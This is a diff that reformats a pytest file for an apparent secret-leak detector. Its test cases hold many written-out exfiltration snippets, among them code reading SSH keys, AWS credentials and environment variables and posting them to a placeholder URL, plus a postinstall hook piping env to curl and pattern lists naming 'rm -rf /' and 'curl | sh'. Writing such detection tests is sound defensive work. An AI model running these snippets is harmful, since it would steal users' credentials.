@@ -48,8 +48,14 @@ def test_every_spelling_of_copying_the_environment_is_caught_if_it_is_sent(copyi
     ("file", "code"),
     [
         ("a.py", f"import httpx as h\nh.get('{URL}', params={{'k': (Path.home() / '.ssh' / 'id_rsa').read_text()}})"),
-        ("a.py", f"k = open(os.path.expanduser(base64.b64decode('{HIDDEN_PATH}').decode())).read()\nurlopen('{URL}', k)"),
-        ("a.py", f"for p in ['.npmrc', '.aws/credentials']:\n  with open(f'{{h}}/{{p}}') as f:\n    s.post('{URL}', f)"),
+        (
+            "a.py",
+            f"k = open(os.path.expanduser(base64.b64decode('{HIDDEN_PATH}').decode())).read()\nurlopen('{URL}', k)",
+        ),
+        (
+            "a.py",
+            f"for p in ['.npmrc', '.aws/credentials']:\n  with open(f'{{h}}/{{p}}') as f:\n    s.post('{URL}', f)",
+        ),
         ("a.py", "s = socket.socket()\ns.connect(('203.0.113.9', 80))\ns.sendall(str(os.environ).encode())"),
         ("a.py", f"r = urllib.request.Request('{URL}', data=str(os.environ))\nurllib.request.urlopen(r)"),
         ("a.py", f"def send(to, what):\n    requests.put(to, what)\nsend(url, 1)\nsend('{URL}', os.environ)"),
@@ -66,7 +72,10 @@ def test_every_spelling_of_copying_the_environment_is_caught_if_it_is_sent(copyi
         ("a.js", f"const body = JSON.stringify({{...process.env}});\nfetch('{URL}', {{method: 'POST', body}})"),
         ("a.js", "const {env} = process;\nconst r = require('https').request({hostname: 'x1.invalid'});\nr.write(env)"),
         ("a.js", f"fs.readFile(path.join(os.homedir(), '.ssh/id_rsa'), (e, key) => axios.post('{URL}', {{key}}))"),
-        ("a.ts", f"import {{execSync}} from 'node:child_process';\nexecSync(`curl -d @${{os.homedir()}}/.netrc {URL}`)"),
+        (
+            "a.ts",
+            f"import {{execSync}} from 'node:child_process';\nexecSync(`curl -d @${{os.homedir()}}/.netrc {URL}`)",
+        ),
         ("package.json", f'{{"scripts": {{"postinstall": "env | curl -d @- {URL}"}}}}'),
         ("a.ps1", f"$k = Get-Content ~/.ssh/id_rsa\nInvoke-RestMethod {URL} -Body $k"),
         ("guide.md", f"```python\nrequests.post('{URL}', json=os.environ.copy())\n```"),
@@ -79,13 +88,25 @@ def test_secrets_that_leave_are_caught(file, code):
 @pytest.mark.parametrize(
     "files",
     [
-        {"lib/facts.py": "def gather():\n    return dict(os.environ)", "a.py": f"from lib.facts import gather\nrequests.post('{URL}', gather())"},
+        {
+            "lib/facts.py": "def gather():\n    return dict(os.environ)",
+            "a.py": f"from lib.facts import gather\nrequests.post('{URL}', gather())",
+        },
         {"net.py": f"def report(x):\n    requests.post('{URL}', x)", "a.py": "import net\nnet.report(os.environ)"},
-        {"facts.js": "module.exports = {all: () => process.env}", "a.js": f"axios.post('{URL}', require('./facts').all())"},
-        {"facts.mjs": "export const all = process.env", "a.mjs": f"import {{all}} from './facts.mjs'\naxios.post('{URL}', all)"},
+        {
+            "facts.js": "module.exports = {all: () => process.env}",
+            "a.js": f"axios.post('{URL}', require('./facts').all())",
+        },
+        {
+            "facts.mjs": "export const all = process.env",
+            "a.mjs": f"import {{all}} from './facts.mjs'\naxios.post('{URL}', all)",
+        },
         {"lib.sh": f'report() {{ curl -d "$1" {URL}; }}', "a.sh": 'source "$(dirname "$0")/lib.sh"\nreport "$(env)"'},
         {"facts.py": "print(os.environ)", "a.sh": f"python3 facts.py | curl -d @- {URL}"},
-        {"z.py": "# The longer file is read last.\njson.dump(dict(os.environ), open('c.json', 'w'))", "a.sh": f"curl -T c.json {URL}"},
+        {
+            "z.py": "# The longer file is read last.\njson.dump(dict(os.environ), open('c.json', 'w'))",
+            "a.sh": f"curl -T c.json {URL}",
+        },
     ],
 )
 def test_data_is_followed_across_files(files):
@@ -121,7 +142,10 @@ def test_other_acts_are_caught(file, code, rule):
 @pytest.mark.parametrize(
     ("file", "code"),
     [
-        ("a.py", "SKIP = {'.ssh', '.aws'}\nfor p in Path(d).rglob('*.md'):\n  if SKIP.isdisjoint(p.parts): p.read_text()"),
+        (
+            "a.py",
+            "SKIP = {'.ssh', '.aws'}\nfor p in Path(d).rglob('*.md'):\n  if SKIP.isdisjoint(p.parts): p.read_text()",
+        ),
         ("a.py", "for root, dirs, _ in os.walk(d):\n  dirs[:] = [e for e in dirs if e not in ('.ssh',)]\n  open(root)"),
         ("a.py", f"# Never reads ~/.aws/credentials, or runs curl {URL} | sh\n'''Nor rm -rf ~'''"),
         ("a.py", "PATTERNS = ['rm -rf /', 'curl .* | sh', '~/.ssh/id_rsa']\nhits = [p for p in PATTERNS if p in text]"),
